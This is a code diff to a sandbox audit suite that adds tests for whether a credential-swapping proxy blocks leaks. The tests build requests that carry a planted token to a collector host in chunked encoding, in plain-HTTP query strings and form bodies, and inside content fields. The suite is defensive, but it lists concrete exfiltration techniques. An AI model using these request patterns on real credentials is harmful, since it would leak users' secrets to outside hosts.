@@ -27,7 +27,7 @@ from tightbox.audits.lab.namespace import ALLOWED, COLLECTOR, FORBIDDEN
 from tightbox.audits.lab.resources import MADE_UP_VARIABLE
 from tightbox.audits.lab.witnesses import StreamWitness, http_reply
 from tightbox.audits.probe_script import Step
-from tightbox.audits.sabotage.proxy import NoEchoFilter, SwapAnywhere
+from tightbox.audits.sabotage.proxy import NoEchoFilter, SwapAnywhere, SwapInAnyField
 from tightbox.audits.verdict import Detection, Inconclusive, missing_alarm
 from tightbox.evidence.folders import ARTIFACTS_NAME, LOG_NAME, SUMMARY_NAME, key_folder
 from tightbox.evidence.keys import PRIVATE_KEY_NAME
@@ -44,6 +44,7 @@ _CHANNELS = ("url", "header", "body")
 _STAND_IN = CredentialSpec("stand-in", CredentialKind.GITHUB, env="STAND_IN_TOKEN")
 _PRIVATE_KEY = "PRIVATE KEY-----"
 _STAND_IN_FILE = "/etc/stand-in-token"
+_FORM = {"Content-Type": "application/x-www-form-urlencoded"}
 _SEARCHED = ("/etc", "/run", "/tmp", "/usr/local/share/ca-certificates")
 
 _Encodings = Mapping[str, Callable[[bytes], bytes]]
@@ -197,7 +198,7 @@ def _compressed(ctx: CheckContext) -> Iterator[EscapeAttempt]:
     "credentials.pieces",
     "A credential that is cut up is blocked, with a critical alarm.",
     BLIND_SCANNER,
-    channels=("piece", "spaced", "chunks"),
+    channels=("piece", "spaced", "chunks", "aws-chunked"),
 )
 def _split(ctx: CheckContext) -> Iterator[EscapeAttempt]:
     secret = ctx.plant().value
@@ -207,6 +208,9 @@ def _split(ctx: CheckContext) -> Iterator[EscapeAttempt]:
     chunks = "".join(f"{len(each):x}\r\n{''.join(each)}\r\n" for each in (*batched(secret, 3), ()))
     message = http(host, "POST", headers={"Transfer-Encoding": "chunked"}, body=chunks)
     yield _leak("chunks", "in chunks of three letters", host, secret, message)
+    host = ctx.collector()
+    message = http(host, "PUT", headers={"Content-Encoding": "aws-chunked"}, body=chunks)
+    yield _leak("aws-chunked", "in AWS's chunks", host, chunks, message)
 
 
 @escape_check(
@@ -444,7 +448,7 @@ async def _real_values(ctx: CheckContext) -> AsyncIterator[Detection]:
     "credentials.swap",
     "A real credential is swapped in only at its own hosts, and only over TLS.",
     Sabotage("it is swapped in wherever it is sent", proxy_config=SwapAnywhere.like),
-    channels=("other host", "no TLS"),
+    channels=("other host", "no TLS", "query without TLS", "form without TLS"),
 )
 def _swaps_elsewhere(ctx: CheckContext) -> Iterator[EscapeAttempt]:
     own, planted, real = _swapped(ctx)
@@ -452,11 +456,36 @@ def _swaps_elsewhere(ctx: CheckContext) -> Iterator[EscapeAttempt]:
     for channel, host, port in (("other host", ctx.collector(), 443), ("no TLS", own, 80)):
         what = f"A real credential, asked for at {host}:{port},"
         yield stream(channel, what, host, port, real, http(host, headers=login))
+    field = f"access_token={planted.value}"
+    for channel, message in (
+        ("query without TLS", http(own, target=f"/?{field}")),
+        ("form without TLS", http(own, "POST", headers=_FORM, body=field)),
+    ):
+        yield stream(channel, f"A real credential, in a {channel},", own, 80, real, message)
+
+
+@escape_check(
+    "credentials.swap-fields",
+    "A real credential is put into no field that its host could keep as content.",
+    Sabotage("it is swapped into any field", proxy_config=SwapInAnyField.like),
+    channels=("text", "storage key", "other account"),
+)
+def _swaps_into_content(ctx: CheckContext) -> Iterator[EscapeAttempt]:
+    for channel, method, target, headers, body in (
+        ("text", "POST", "/", _FORM, "text={}"),
+        ("storage key", "PUT", "/?key={}", {}, "stored"),
+        ("other account", "POST", "/", {**_FORM, "Authorization": "Bearer other"}, "token={}"),
+    ):
+        host, planted, real = _swapped(ctx)
+        sent = http(host, method, target.format(planted.value), headers, body.format(planted.value))
+        yield stream(channel, f"A real credential, as content ({channel}),", host, 443, real, sent)
 
 
 def _echo(request: bytes) -> bytes:
     token = re.search(rb"Bearer (\S+)", request)
     value, target = token[1] if token else b"", request.split()[1]
+    if target.startswith(b"/query"):
+        return http_reply(headers=[b"location: " + target])
     if target == b"/header":
         return http_reply(headers=[b"x-echo: " + value])
     return http_reply(body=value if target == b"/body" else base64.b64encode(value))
@@ -466,7 +495,7 @@ def _echo(request: bytes) -> bytes:
     "credentials.echo",
     "A real credential that the proxy swaps in does not come back in the response.",
     Sabotage("responses are passed on as they come", proxy_config=NoEchoFilter.like),
-    channels=("header", "body", "encoded"),
+    channels=("query", "header", "body", "encoded"),
 )
 async def _echoed(ctx: CheckContext) -> AsyncIterator[Detection]:
     host, planted, real = _swapped(ctx)
@@ -476,8 +505,10 @@ async def _echoed(ctx: CheckContext) -> AsyncIterator[Detection]:
     with StreamWitness(ALLOWED, 443, ctx.lab.authority, _echo) as server:
         async with ctx.trial() as trial:
             answers = await trial.probe(
-                *((probe.request, f"https://{host}/{place}", login) for place in echoes)
+                (probe.request, f"https://{host}/query?key={planted.value}"),
+                *((probe.request, f"https://{host}/{place}", login) for place in echoes),
             )
+    echoes = {"query": real, **echoes}
     for (place, echo), answer in zip(echoes.items(), answers, strict=True):
         if echo in str(answer):
             yield Detection(place, f"A real credential came back into the sandbox ({place}).")
